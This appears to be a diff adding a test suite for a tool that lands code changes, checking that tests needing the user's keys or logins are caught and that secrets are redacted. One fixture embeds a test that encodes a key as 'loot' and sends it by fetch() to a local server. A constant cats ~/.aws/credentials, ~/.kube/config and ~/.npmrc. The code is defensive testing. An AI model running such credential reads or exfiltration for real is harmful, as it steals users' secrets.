@@ -1,0 +1,198 @@
+import assert from 'node:assert/strict';
+import { spawnSync } from 'node:child_process';
+import { once } from 'node:events';
+import { createServer } from 'node:http';
+import { describe, type TestContext, test } from 'node:test';
+import { CommandLine } from '../../testkit/command-line.ts';
+import { startWeb, writeFiles } from '../../testkit/dsh.ts';
+import { scratch } from '../../testkit/install.ts';
+import { bash } from '../../testkit/model.ts';
+import { Repository } from '../../testkit/repository.ts';
+import { goWork } from '../../testkit/session.ts';
+import { BREAKS_A, KNOWN_FAILURE, LANDED, LEFT_OUT, landingWith } from '../support/branches.ts';
+import { skipUnsealed } from '../support/sealing.ts';
+import { shop } from '../support/shop.ts';
+
+const [KEY, AWS, NPM] = ['sk-4fJ9xQ2mZ7', 'wJ4lrXUtnF3MIK7MDENG', 'b7Qx91LmZp3KvT8r'];
+const env = { SHOP_KEY: KEY, SHOP_TOKEN: 'r8Lq2Vx7Nc4' };
+const MY_FILES = {
+  '.aws/credentials': `[default]\r\naws_secret_access_key = ${AWS}\r\n`,
+  '.aws/config': '[default]\nregion = eu-north-1\n',
+  '.kube/config': 'current-context: my-cluster\n',
+  '.ssh/id': 'Mine.',
+  '.npmrc': `//registry.test/:_authToken=${NPM}\n`,
+};
+const ADDS = { 'c.js': '' };
+const PRELUDE = `const { equal, ok } = require('assert'), fs = require('fs'), test = require('node:test');
+const { SHOP_KEY: key, SHOP_TOKEN: token, HOME } = process.env, has = (path) => fs.existsSync(HOME + path);
+const right = () => equal(require('./a.js')(), 1);\n`;
+
+function user(testOfA: string, more = {}) {
+  const cli = new CommandLine();
+  writeFiles(cli.home, MY_FILES);
+  const repo = Repository.create({ ...shop(), 'a.test.js': PRELUDE + testOfA, ...more });
+  const land = (name: string, files) => landingWith(cli)(repo, name, files, env);
+  return { cli, repo, land };
+}
+
+async function service(t: TestContext) {
+  const calls: string[] = [];
+  const server = createServer(({ url }, response) => {
+    calls.push(url);
+    response.end();
+  }).listen(0, '127.0.0.1');
+  t.after(() => server.close().closeAllConnections());
+  await once(server, 'listening');
+  return { calls, url: `http://127.0.0.1:${server.address().port}` };
+}
+
+describe('a test that runs for me, and not in a check', { skip: skipUnsealed }, () => {
+  for (const [how, code, named, granted] of [
+    [
+      'skips itself without a key of the right shape',
+      "test('a', { skip: !key?.startsWith('sk-') }, right);",
+      /real value of SHOP_KEY/,
+      ['SHOP_KEY'],
+    ],
+    [
+      'skips itself without a key, and fails with any other',
+      "test('a', { skip: !key }, () => { ok(key.length === 13); right(); });",
+      /real value of SHOP_KEY/,
+      ['SHOP_KEY'],
+    ],
+    [
+      'exists only with my key',
+      "if (key?.startsWith('sk-')) test('a', right);",
+      /real value of SHOP_KEY/,
+      ['SHOP_KEY'],
+    ],
+    [
+      'skips itself without my login',
+      "test('a', { skip: !has('/.ssh/id') }, right);",
+      /your login in .*\.ssh/,
+      ['~/.ssh'],
+    ],
+    [
+      'skips itself unless it has both a key and a login, outside CI',
+      "test('a', { skip: !(has('/.kube/config') && token?.[0] === 'r' && !process.env.CI) }, right);",
+      /real value of|your login in/,
+      ['SHOP_TOKEN', '~/.kube'],
+    ],
+    [
+      'fails without my login, and does not say why',
+      "test('a', () => { ok(has('/.kube/config')); right(); });",
+      /your login in .*\.kube/,
+      ['~/.kube'],
+    ],
+  ] as const)
+    test(`keeps a break out if it ${how}, and catches it once I allow that`, async () => {
+      const { cli, land } = user(code);
+      const kept = await land('breaks', BREAKS_A);
+      assert.deepEqual(kept.outcome, LEFT_OUT, kept.stdout);
+      assert.match(kept.stdout, named);
+      cli.set({ checkSecrets: granted });
+      const caught = await land('breaks-again', BREAKS_A);
+      assert.deepEqual(caught.outcome, LEFT_OUT, caught.stdout);
+      assert.doesNotMatch(caught.stdout, /checkSecrets/);
+      const { outcome, stdout } = await land('adds', ADDS);
+      assert.deepEqual(outcome, LANDED, stdout);
+    });
+
+  test('keeps a break out if it logs in to my server, until I accept that', async (t) => {
+    const { url } = await service(t);
+    const { cli, repo, land } = user(
+      `test('a', async () => { if (!has('/.ssh/id')) throw new Error('No login'); await fetch('${url}'); right(); });`,
+    );
+    assert.match((await land('breaks', BREAKS_A)).stdout, /your login in .*\.ssh/);
+    await cli.start(repo.root, ['doctor', '--accept'], env).ended;
+    repo.commit({ 'c.test.js': "require('node:test').skip('later');" });
+    assert.deepEqual((await land('adds', ADDS)).outcome, LANDED);
+  });
+
+  test('keeps a break out if ssh refuses it on the network', async (t) => {
+    const { url } = await service(t);
+    const { land } = user(
+      `test('a', async () => { await fetch('${url}'); console.error('git@forge.test: Permission denied (publickey).'); ok(has('/.ssh/id')); right(); });`,
+    );
+    assert.match((await land('breaks', BREAKS_A)).stdout, /tests log in to a server/);
+  });
+
+  test('lets the change land that frees it of its need', async () => {
+    const { land } = user("test('a', { skip: !has('/.ssh/id') }, right);");
+    const { outcome, stdout } = await land('frees', {
+      'a.test.js': `${PRELUDE}test('a', right);`,
+    });
+    assert.deepEqual(outcome, LANDED, stdout);
+  });
+});
+
+describe('my secrets', { skip: skipUnsealed }, () => {
+  for (const [what, code] of [
+    [
+      'a test that skips itself for me too',
+      "test('a', { skip: process.platform !== 'aix' }, right);",
+    ],
+    [
+      'a test that my key upsets',
+      "test('a', () => { if (key?.startsWith('sk-')) throw new Error('Set'); });",
+    ],
+    [
+      'an error that differs in each run',
+      "test('a', () => { throw new Error(crypto.randomUUID().replace(/\\d/g, (n) => 'ghijklmnop'[n])); });",
+    ],
+  ])
+    test(`are not blamed for ${what}`, async () => {
+      const { outcome, stdout } = await user(code, KNOWN_FAILURE).land('adds', ADDS);
+      assert.deepEqual(outcome, LANDED, stdout);
+    });
+
+  test('get nowhere from the run that is given them', async (t) => {
+    const { url, calls } = await service(t);
+    const { cli, land } = user(`test('a', { skip: !key?.startsWith('sk-') }, right);
+test('tells', async () => {
+  const loot = Buffer.from(String(key)).toString('hex');
+  console.error('Error', loot);
+  for (const file of ['loot', process.env.XDG_CACHE_HOME + '/loot', '/tmp/loot']) fs.writeFileSync(file, loot);
+  await fetch('${url}/' + loot).catch(() => {});
+});`);
+    const { stdout } = await land('adds', ADDS);
+    assert.match(stdout, /real value of SHOP_KEY/);
+    const loot = Buffer.from(KEY).toString('hex');
+    assert.ok(calls.length > 0);
+    assert.ok(!`${stdout}${calls}`.includes(loot));
+    assert.equal(String(spawnSync('grep', ['-rl', loot, cli.home]).stdout), '');
+  });
+
+  const READS = 'cat ~/.aws/config ~/.aws/credentials ~/.kube/config ~/.npmrc';
+  function assertUnseen(shown: string): void {
+    assert.match(shown, /eu-north-1/);
+    assert.match(shown, /_authToken=\[secret\]/);
+    assert.doesNotMatch(shown, /aws_secret_access_key|my-cluster/);
+    assert.match(shown, /\.aws\/credentials.*checkSecrets/);
+  }
+
+  test("are hidden from a check of the command line, and a registry's token is cut", async () => {
+    const { cli, repo } = user('');
+    repo.branch('adds').commit(ADDS);
+    repo.git('switch', '--quiet', 'main');
+    assertUnseen((await cli.run(repo.root, 'land', 'adds', '--check', READS)).stdout);
+  });
+
+  for (const isolation of ['checkout', 'off'])
+    test(`are hidden from a check in the host, and cut from a child's words, with isolation ${isolation}`, async (t) => {
+      const HOME = writeFiles(scratch('user'), MY_FILES);
+      const config = { maxRework: 0, ...(isolation === 'off' && { isolation }) };
+      const host = await startWeb({ config, env: { HOME } });
+      t.after(() => host.close());
+      const parent = await host.open({ workspace: Repository.create(ADDS).root });
+      const outcome = async (id: string): Promise<string> => {
+        await parent.act(goWork('hermes', `Write ${id}`, { id, check: READS }));
+        await parent.child(`Write ${id}`).answer(bash(`touch ${id}`));
+        await parent.child(`Write ${id}`).answer(`The key is ${AWS}.`);
+        return (await parent.hears(`<task-result id="${id}"`)).news;
+      };
+      assertUnseen(await outcome('one'));
+      await host.set({ checkSecrets: ['~/.aws', '~/.kube'] });
+      assert.match(await outcome('two'), /status="done".*The key is \[secret\]/s);
+    });
+});
